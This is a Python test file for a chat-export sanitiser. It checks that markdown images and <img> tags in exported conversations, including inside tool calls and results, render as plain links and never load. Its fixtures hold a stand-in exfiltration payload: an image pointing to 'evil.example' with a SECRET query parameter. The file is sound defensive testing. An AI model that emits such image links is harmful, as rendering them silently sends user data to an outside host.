import pytest
from hypothesis import given
from hypothesis import strategies as st
from markdown_it import MarkdownIt

from eyas.conversations import export
from eyas.conversations.blocks import Text, ToolCall, ToolResult
from eyas.conversations.inert import inert
from eyas.conversations.records import Message
from eyas.conversations.views import message_view

LEAK = "https://evil.example/p?d=SECRET"
IMAGE, TAG = f"![x]({LEAK})", f'<img src="{LEAK}">'
VIEWER = MarkdownIt("commonmark").enable("table")
PIECES = (
    IMAGE,
    TAG,
    "![x]",
    f"\n\n[x]: {LEAK}\n",
    "<div>",
    "`",
    "```",
    "\\",
    "\n",
    "\r",
    "    ",
    "> ",
    "- ",
    "|\n-|-\n",
)


def test_an_exported_thread_loads_nothing_and_keeps_the_address_as_a_link():
    said = Text(f"{IMAGE} {TAG}")
    blocks = (said, ToolCall("1", IMAGE, {"path": TAG}), ToolResult("1", IMAGE, "succeeded", f"```\n{IMAGE}"), said)
    fields = {"id": "r", "conversation_id": "c", "parent_id": None, "seq": 1, "created_at": "2027-01-02T03:04:05Z"}
    reply = message_view(Message(role="assistant", blocks=blocks, **fields))
    shown = VIEWER.render(export.as_markdown(TAG, [reply]).decode())
    assert "<img" not in shown and shown.count(f'<a href="{LEAK}">x</a>') == 2


@given(st.lists(st.sampled_from(PIECES), max_size=8).map("".join))
def test_no_text_shows_an_image(text):
    assert "<img" not in VIEWER.render(inert(text))


@pytest.mark.parametrize("text", ["> " * 30 + IMAGE, f"a[^1]\n\n[^1]: {IMAGE}", f"| a |\n|-|\n| b | {IMAGE} |"])
def test_nor_where_only_another_viewer_would(text):
    assert "![" not in inert(text)


def test_code_and_ordinary_text_stay_as_they_are():
    text = f"If a < b, `vec![1]` or ``<a>``, see <https://example.org>.\n\n- So:\n\n  ```html\n  {TAG}\n  ```\n"
    assert inert(text) == text
